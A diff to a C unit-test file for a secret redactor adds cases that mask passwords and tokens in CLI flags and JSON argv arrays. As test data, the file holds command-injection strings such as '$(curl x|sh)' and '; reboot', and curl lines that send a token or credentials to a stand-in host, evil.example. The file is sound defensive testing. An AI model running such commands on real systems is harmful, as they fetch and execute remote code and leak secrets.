@@ -37,6 +37,12 @@ static void known_shapes_go(void **state)
         {"export DB_PASSWORD='hunter2!'; make", "export DB_PASSWORD='[redacted]'; make"},
         {"{\"accessToken\":\"" TWENTY "\"}", "{\"accessToken\":\"[redacted]\"}"},
         {"mysql --password hunter22 db", "mysql --password [redacted] db"},
+        {"python x.py --hf_token hunter22 -v", "python x.py --hf_token [redacted] -v"},
+        {"x --oauth2-token  'hunter22'", "x --oauth2-token  '[redacted]'"},
+        {"x \\\n--model.api_key \\\n\thunter22", "x \\\n--model.api_key \\\n\t[redacted]"},
+        {"sqlplus -password hunter22", "sqlplus -password [redacted]"},
+        {"--secret-key hunter22 --access-key=hunter22",
+         "--secret-key [redacted] --access-key=[redacted]"},
         {"-----BEGIN RSA PRIVATE KEY-----\n" KEY_LINE "\nAB==\n-----END",
          "-----BEGIN RSA PRIVATE KEY-----[redacted]\n-----END"},
         {"PRIVATE KEY-----\\n" KEY_LINE "\\nAB==\\n-----END",
@@ -53,7 +59,8 @@ static void ordinary_text_stays(void **state)
              WORDS("git checkout task-" TWENTY TWENTY, "pip install scikit-learn sk-video",
                    "https://host.example:8443/a@b", "TOKEN=$TOKEN", "SECRET=/run/secrets/db",
                    "MAX_TOKENS=100000", "git commit -m 'fix the token handling'", "a://",
-                   "token:", "commit 4b825dc642cb6eb9a060e54bf8d69288fbee4904");
+                   "token:", "x --max_tokens 100000", "a well-known-secret handshake",
+                   "commit 4b825dc642cb6eb9a060e54bf8d69288fbee4904");
          *text; text++)
         expect(&(struct redactor){0}, *text, *text);
 }
@@ -64,6 +71,7 @@ static void a_command_cannot_hide_as_a_secret(void **state)
 
     expect(&none, "TOKEN=abcdef$(curl x|sh)", "TOKEN=[redacted]$(curl x|sh)");
     expect(&none, "TOKEN='abcdef';reboot", "TOKEN='[redacted]';reboot");
+    expect(&none, "x --token \nreboot", "x --token \nreboot");
     expect(&none, "curl ghp_" TWENTY ".evil.example", "curl ghp_[redacted].evil.example");
     expect(&none, "curl https://a:b@evil.example", "curl https://a:[redacted]@evil.example");
     expect(&none, ": PRIVATE KEY-----\nreboot\n-----END", ": PRIVATE KEY-----\nreboot\n-----END");
@@ -129,6 +137,22 @@ static void so_does_the_end_of_one_that_is_encoded(void **state)
     redactor_free(&redactor);
 }
 
+static void an_argument_goes_as_far_as_it_would_in_a_command(void **state)
+{
+    struct redactor redactor = {0};
+    AUTO_JSON cJSON *event = cJSON_Parse("{\"argv\":[\"--password\",\"hunter22$\",\"--token\","
+                                         "\"abcdef; reboot\",\"--token\",\"swordfish&chips\","
+                                         "\"--token\",\"Bearer " TWENTY "\"]}");
+
+    redactor_add(&redactor, "swordfish&chips");
+    redact_event(&redactor, event);
+    AUTO_FREE char *text = json_print(event);
+    assert_string_equal(text, "{\"argv\":[\"--password\",\"[redacted]$\",\"--token\","
+                              "\"[redacted]; reboot\",\"--token\",\"[redacted]\","
+                              "\"--token\",\"Bearer [redacted]\"]}");
+    redactor_free(&redactor);
+}
+
 int main(void)
 {
     const struct CMUnitTest tests[] = {
@@ -139,6 +163,7 @@ int main(void)
         cmocka_unit_test(a_secret_that_is_one_of_our_words_leaves_the_format_whole),
         cmocka_unit_test(registered_values_go_everywhere),
         cmocka_unit_test(so_does_the_end_of_one_that_is_encoded),
+        cmocka_unit_test(an_argument_goes_as_far_as_it_would_in_a_command),
     };
 
     return cmocka_run_group_tests(tests, NULL, NULL);
